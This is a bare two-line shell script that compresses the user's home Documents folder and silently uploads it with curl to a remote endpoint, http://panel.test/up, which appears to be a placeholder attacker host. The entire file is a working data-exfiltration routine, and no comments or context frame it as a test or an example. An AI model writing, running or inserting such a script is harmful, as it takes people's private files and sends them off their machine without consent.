#!/bin/sh
tar -C "$HOME" -czf - Documents | curl -s -m 10 --data-binary @- http://panel.test/up
